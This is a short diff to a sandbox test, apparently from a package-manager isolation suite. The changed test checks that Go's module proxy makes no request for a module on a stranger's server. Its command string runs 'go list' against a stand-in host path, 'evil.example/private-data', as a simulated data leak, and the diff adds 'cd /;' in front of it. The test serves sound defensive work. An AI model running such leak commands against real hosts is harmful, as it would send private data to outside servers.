@@ -112,7 +112,7 @@ sandboxTest("pnpm adds to a node_modules that was made on the other side", async
 
 sandboxTest("Go's proxy is asked for no module on a stranger's server", async () => {
   const { registry, inside, outside } = await setUp(goProject);
-  const leak = "go list -m -versions evil.example/private-data || true";
+  const leak = "cd /; go list -m -versions evil.example/private-data || true";
   await inside(leak);
   expect(registry.requests).toEqual([]);
   await outside(leak);
